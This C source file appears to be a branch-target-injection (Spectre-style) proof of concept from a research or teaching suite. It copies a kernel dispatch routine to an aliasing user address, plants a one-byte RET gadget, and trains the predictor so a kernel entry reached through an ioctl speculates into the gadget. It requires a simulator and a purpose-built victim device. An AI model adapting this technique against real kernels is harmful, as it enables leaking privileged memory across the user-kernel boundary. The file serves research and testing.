/* A copy of the kernel's branch, at an address that aliases it, trains the kernel's own entry. */
#include <string.h>
#include <sys/ioctl.h>

#include "../common/branch.h"
#include "../common/kernel_victim.h"

enum { RET = 0xc3 };

static struct kernel_victim victim;
static handler* aliased_dispatch;
static void* aliased_gadget;

static void train(void) { aliased_dispatch(&aliased_gadget, NULL, NULL); }

static long call_kernel(unsigned index) { return ioctl(victim.device, VICTIM_SERVE, index); }

int main(int argc, char** argv) {
    require_simulator();
    victim = start_kernel_victim();
    aliased_dispatch =
        (handler*)memcpy(alias_of(&victim, victim.layout.dispatch), (const void*)dispatch,
                         (size_t)(dispatch_end - (const char*)dispatch));
    aliased_gadget = memset(alias_of(&victim, victim.layout.gadget), RET, 1);

    const struct attack attack = {victim.shared->probe, &victim.shared->slot, train, call_kernel};
    return demonstrate(&attack, argc, argv);
}
